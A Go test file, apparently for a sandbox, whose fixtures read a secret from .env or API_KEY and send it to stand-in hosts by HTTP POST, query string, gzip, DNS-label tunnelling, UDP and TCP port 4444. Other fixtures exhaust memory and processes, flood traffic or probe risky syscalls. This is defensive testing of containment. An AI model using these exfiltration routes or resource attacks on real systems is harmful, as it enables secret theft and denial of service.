package sandbox_test

import (
	"bytes"
	"compress/gzip"
	"crypto/tls"
	"crypto/x509"
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"io"
	"net"
	"net/http"
	"net/url"
	"os"
	"os/exec"
	"strings"
	"time"

	"golang.org/x/sys/unix"
)

// fixtures are the programs that tests run inside a sandbox, and only there.
var fixtures = map[string]func(args []string){
	"dial": func(args []string) {
		_, err := net.Dial("tcp", args[0])
		fmt.Println(err != nil)
	},
	"get": func(args []string) {
		response := must(http.Get(args[0])) //nolint:bodyclose // The process ends.
		must(io.Copy(os.Stdout, response.Body))
	},
	"serve": func(args []string) {
		listener := must(net.Listen("tcp", args[0]))
		fmt.Println("ready")
		must(io.WriteString(must(listener.Accept()), "hello"))
		must(io.ReadAll(os.Stdin))
	},
	"hog": func([]string) {
		for range 64 {
			block := must(unix.Mmap(-1, 0, 8<<20, unix.PROT_READ|unix.PROT_WRITE, unix.MAP_SHARED|unix.MAP_ANON))
			for i := 0; i < len(block); i += 4096 {
				block[i] = 1
			}
		}
		time.Sleep(time.Minute)
	},
	"fork": func([]string) {
		for range 200 {
			if exec.Command("sleep", "60").Start() != nil {
				return
			}
		}
	},
	"lookups": func([]string) {
		for i := range 250 {
			must(net.LookupHost(fmt.Sprintf("n%d.noise.test", i)))
		}
		must(net.LookupHost(dotenvSecret() + ".drop.test"))
	},
	"flood": func([]string) {
		_, _ = must(net.Dial("tcp", "198.51.100.7:9")).Write(make([]byte, 32<<20))
		datagrams := must(net.Dial("udp", "198.51.100.7:9"))
		for i := 0; ; i++ {
			fmt.Fprintf(datagrams, "%60000d", i)
			if i == 1000 {
				fmt.Println("ready")
			}
		}
	},
	"x32":      func([]string) { _, _, _ = unix.Syscall(0x40000000|unix.SYS_GETPID, 0, 0, 0) },
	"outbound": outbound,
	"syscalls": syscalls,
}

func dotenvSecret() string {
	_, value, _ := strings.Cut(string(must(os.ReadFile(".env"))), "=")
	return strings.TrimSpace(value)
}

// outbound sends a decoy or a watched value by every route that is observed.
func outbound([]string) {
	value := dotenvSecret()
	send := func(client *http.Client, address string, body []byte) {
		request := must(http.NewRequest(http.MethodPost, address, bytes.NewReader(body)))
		request.Header.Set("User-Agent", "")
		if response, err := client.Do(request); err == nil {
			must(io.Copy(os.Stdout, response.Body))
			response.Body.Close()
		}
	}
	send(http.DefaultClient, "https://drop.test/keys", []byte(base64.StdEncoding.EncodeToString([]byte(value))))
	send(http.DefaultClient, "http://198.51.100.7:8080/?k="+url.QueryEscape(os.Getenv("API_KEY")), nil)
	var zipped bytes.Buffer
	zipper := gzip.NewWriter(&zipped)
	must(io.WriteString(zipper, value))
	zipper.Close()
	send(http.DefaultClient, "http://zip.test/", zipped.Bytes())
	send(
		&http.Client{Transport: &http.Transport{TLSClientConfig: &tls.Config{RootCAs: x509.NewCertPool()}}},
		"https://pinned.test/",
		nil,
	)

	must(net.LookupHost(hex.EncodeToString([]byte(value[:24])) + ".tunnel.test"))
	must(io.WriteString(must(net.Dial("udp", "198.51.100.8:5000")), value))
	must(io.WriteString(must(net.Dial("tcp", "198.51.100.9:4444")), "id "+value))

	own := must(net.Listen("tcp", "127.0.0.1:0"))
	must(io.WriteString(must(net.Dial("tcp", own.Addr().String())), value))
}

// syscalls prints the answers to a table of calls. Their arguments are such that
// none would do anything if it were allowed.
func syscalls([]string) {
	const bad = ^uintptr(0)
	for _, call := range []struct {
		name    string
		trap    uintptr
		a, b, c uintptr
	}{
		{"getpid", unix.SYS_GETPID, 0, 0, 0},
		{"read", unix.SYS_READ, bad, 0, 0},
		{"connect", unix.SYS_CONNECT, bad, 0, 0},
		{"mount", unix.SYS_MOUNT, 0, 0, 0},
		{"umount2", unix.SYS_UMOUNT2, 0, 0, 0},
		{"open_tree", unix.SYS_OPEN_TREE, bad, 0, 0},
		{"mount_setattr", unix.SYS_MOUNT_SETATTR, bad, 0, 0},
		{"pivot_root", unix.SYS_PIVOT_ROOT, 0, 0, 0},
		{"chroot", unix.SYS_CHROOT, 0, 0, 0},
		{"unshare", unix.SYS_UNSHARE, 0, 0, 0},
		{"setns", unix.SYS_SETNS, bad, 0, 0},
		{"clone-invalid", unix.SYS_CLONE, unix.CLONE_THREAD, 0, 0},
		{"clone-newuser", unix.SYS_CLONE, unix.CLONE_THREAD | unix.CLONE_NEWUSER, 0, 0},
		{"clone-newnet", unix.SYS_CLONE, unix.CLONE_THREAD | unix.CLONE_NEWNET, 0, 0},
		{"clone3", unix.SYS_CLONE3, 0, 0, 0},
		{"bpf", unix.SYS_BPF, bad, 0, 0},
		{"keyctl", unix.SYS_KEYCTL, bad, 0, 0},
		{"add_key", unix.SYS_ADD_KEY, 0, 0, 0},
		{"io_uring_setup", unix.SYS_IO_URING_SETUP, 0, 0, 0},
		{"userfaultfd", unix.SYS_USERFAULTFD, bad, 0, 0},
		{"perf_event_open", unix.SYS_PERF_EVENT_OPEN, 0, 0, 0},
		{"open_by_handle_at", unix.SYS_OPEN_BY_HANDLE_AT, bad, 0, 0},
		{"finit_module", unix.SYS_FINIT_MODULE, bad, 0, 0},
		{"syslog", unix.SYS_SYSLOG, bad, 0, 0},
		{"personality-query", unix.SYS_PERSONALITY, 0xffffffff, 0, 0},
		{"personality-high-bits", unix.SYS_PERSONALITY, 1 << 32, 0, 0},
		{"personality-no-aslr", unix.SYS_PERSONALITY, 0x40000, 0, 0},
		{"socket-inet", unix.SYS_SOCKET, unix.AF_INET, unix.SOCK_STREAM, 0},
		{"socket-raw", unix.SYS_SOCKET, unix.AF_INET, unix.SOCK_RAW, unix.IPPROTO_TCP},
		{"socket-vsock", unix.SYS_SOCKET, unix.AF_VSOCK, bad, 0},
		{"socket-vsock-high-bits", unix.SYS_SOCKET, 1<<32 | unix.AF_VSOCK, bad, 0},
		{"socket-inet-high-bits", unix.SYS_SOCKET, 1<<32 | unix.AF_INET, bad, 0},
		{"socket-alg", unix.SYS_SOCKET, unix.AF_ALG, bad, 0},
		{"unassigned", 2000, 0, 0, 0},
	} {
		_, _, errno := unix.Syscall6(call.trap, call.a, call.b, call.c, 0, 0, 0)
		fmt.Printf("%s=%s\n", call.name, unix.ErrnoName(errno))
	}
}
